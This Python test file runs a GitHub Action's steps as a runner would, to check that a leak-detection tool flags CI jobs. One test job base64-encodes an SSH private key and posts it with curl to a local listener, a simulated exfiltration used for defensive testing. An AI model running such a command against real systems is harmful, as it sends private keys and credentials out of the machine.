"""The GitHub Action's steps, run as a runner would. `make test-vm ONLY=systemd` runs this."""

import os
import re
import subprocess

import yaml
from rig.listeners import Listener
from rig.scenario import Scenario
from rig.world import BUILD, KEY, PROJECT


class Action(Scenario):
    def run_steps(self, **given):
        """Returns the exit status, the outputs and the job's summary."""
        action = yaml.safe_load((BUILD.parent / "action.yml").read_text())
        inputs = {name: each.get("default") for name, each in action["inputs"].items()} | given
        summary, outputs = self.world.folder / "summary", self.world.folder / "outputs"
        for file in summary, outputs:
            file.write_text("")
        runner = {"GITHUB_ACTION_PATH": BUILD.parent, "RUNNER_TEMP": self.world.folder}
        runner |= {"GITHUB_STEP_SUMMARY": summary, "GITHUB_OUTPUT": outputs}
        for step in action["runs"]["steps"]:
            own = {name: inputs[re.fullmatch(r"\${{ inputs\.(.*) }}", text)[1]] for name, text in step["env"].items()}
            status = subprocess.call(
                ["bash", "-eo", "pipefail", "-c", step["run"]], cwd=PROJECT, env=os.environ | runner | own
            )
            if status:
                break
        return status, dict(line.split("=", 1) for line in outputs.read_text().splitlines()), summary.read_text()

    def test_a_job_passes_on_honest_work_and_fails_on_a_leak(self):
        (archive,) = BUILD.glob(f"sidelight-*-linux-{os.uname().machine}.tar.gz")
        given = {"archive": str(archive), "user": "dev"}
        self.assertEqual(self.run_steps(run="true", sha256="0" * 64, **given), (2, {}, ""))

        self.addCleanup(
            subprocess.check_call,
            ["sh", "-ec", "/usr/local/share/sidelight/uninstall --purge; rm -r /var/lib/sidelight-job.*"],
        )
        status, outputs, _ = self.run_steps(run="cat README.md", **given)
        self.assertEqual((status, outputs["verdict"]), (0, "clean"))

        listener = self.keep(Listener())
        status, outputs, summary = self.run_steps(run=f"base64 {KEY} | curl -s -d @- {listener.url} || true", **given)
        self.assertEqual((status, outputs["verdict"], listener.received), (1, "findings", b""))
        self.assertIn("id_ed25519", summary)
        with open(outputs["sarif"]) as sarif:
            self.assertIn("id_ed25519", sarif.read())
